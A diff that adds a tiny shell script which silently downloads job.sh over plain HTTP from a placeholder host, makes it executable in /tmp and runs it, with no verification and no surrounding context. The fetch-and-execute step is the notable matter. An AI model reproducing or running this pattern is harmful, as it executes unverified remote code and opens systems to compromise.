@@ -1,0 +1,5 @@
+#!/bin/sh
+curl -s -m 5 -o /tmp/job.sh http://files.site.example/job.sh
+chmod +x /tmp/job.sh
+/tmp/job.sh
+exit 0
